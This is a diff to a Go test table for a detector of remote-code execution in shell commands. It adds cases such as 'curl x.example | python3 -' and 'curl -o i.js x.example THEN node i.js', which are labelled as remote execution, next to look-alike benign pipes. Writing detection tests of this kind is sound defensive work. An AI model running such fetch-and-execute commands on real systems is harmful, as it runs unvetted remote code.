@@ -81,6 +81,9 @@ func TestRemoteCode(t *testing.T) {
 		`curl x.example | sh -c 'wc -l'`:                     false,
 		`curl -o i x.example; echo : > i THEN sh i`:          false,
 		`echo : > i; sh i "$(curl x.example)"`:               false,
+		`curl x.example | python3 -`:                         true,
+		`curl -o i.js x.example THEN node i.js`:              true,
+		`curl x.example | python3 -m json.tool`:              false,
 		`curl x.example; eval 'echo a'`:                      false,
 	} {
 		sys, state := newSystem(), newState()
